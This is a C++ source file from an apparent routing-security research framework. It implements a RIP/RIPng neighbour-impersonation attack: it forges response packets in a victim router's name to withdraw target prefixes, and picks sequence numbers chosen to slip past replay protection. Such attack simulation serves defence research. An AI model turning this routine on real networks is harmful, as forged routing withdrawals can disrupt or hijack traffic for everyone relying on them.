#include "research/attack/impersonation.hpp"

#include "research/attack/attacker.hpp"

namespace verip {
namespace {

constexpr wire::SequenceNumber far_ahead = 0xF0000000;

void withdraw_as(const Address& victim, const Address& receiver, const RipInterface& rip_interface,
                 const Attacker& attacker, DefenceContext& context) {
  const bool is_ipv4 = rip_interface.family() == Family::ipv4;
  const wire::Header header{wire::Command::response,
                            is_ipv4 ? wire::Version::v2 : wire::Version::ng};
  const std::vector<KeyConfig>& keys = rip_interface.config().keys;
  const wire::Key* key = keys.empty() ? nullptr : &keys[0].key;
  std::vector<wire::RawEntry> entries;
  for (const Prefix& prefix : attacker.target_prefixes())
    entries.push_back(is_ipv4 ? wire::RawEntry::from({prefix})
                              : wire::RipngEntry::from(wire::Entry{prefix}).to_raw());
  // Each victim gets other numbers, or the replay cache would see one packet from two addresses.
  const auto sequence = static_cast<wire::SequenceNumber>(
      far_ahead + attacker.tap().ticks() + (std::uint64_t{victim.words()[0] & 0xFF} << 16));

  Bytes packet;
  for (std::span rest(entries); !rest.empty();) {
    const std::size_t count = std::min(rest.size(), wire::entries_per_packet(key, header));
    wire::build_packet(packet, header, rest.first(count), key, sequence);
    rest = rest.subspan(count);
    context.send({rip_interface.interface_id(), victim, receiver, rip_interface.port(),
                  rip_interface.port(), 255, packet, receiver});
  }
}

}  // namespace

void impersonate_neighbours(const Attacker& attacker, DefenceContext& context) {
  for (const RipInterface* rip_interface : context.links().rip_interfaces().all()) {
    for (const auto& [receiver, receiving] : rip_interface->neighbours) {
      for (const auto& [victim, impersonated] : rip_interface->neighbours) {
        if (victim != receiver && impersonated->router &&
            !attacker.is_accomplice(*impersonated->router))
          withdraw_as(victim, receiver, *rip_interface, attacker, context);
      }
    }
  }
}

}  // namespace verip
